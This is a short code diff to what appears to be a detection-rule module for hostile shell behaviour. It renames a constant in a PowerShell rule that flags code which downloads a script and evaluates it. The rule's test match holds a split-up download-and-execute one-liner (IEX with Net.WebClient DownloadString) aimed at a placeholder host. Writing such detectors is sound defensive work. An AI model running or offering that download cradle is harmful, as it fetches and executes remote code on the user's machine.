@@ -1,7 +1,7 @@
 import {
   type BehaviourRule,
   EVALUATES,
-  INVOKE_EXPRESSION,
+  IEX,
   isStillOpen,
   PIPE_TO_INTERPRETER,
   passesVariable,
@@ -54,7 +54,7 @@ export const DOWNLOAD_RULES: readonly BehaviourRule[] = [
     id: 'powershell-evaluates-download',
     evidence,
     description: 'Evaluates a download in PowerShell',
-    parts: [INVOKE_EXPRESSION, POWERSHELL_DOWNLOAD],
+    parts: [IEX, POWERSHELL_DOWNLOAD],
     // With no argument, or before a run of bare words, it is in a list of keywords, as in a syntax highlighter.
     confirm: ({ between }) => !/^[\w-]+(?:\||(?: [\w-]+){3})/.test(between),
     matches: ["IE¦X (New-Object Net.WebClient).Down¦loadString('http://a.example/x')"],
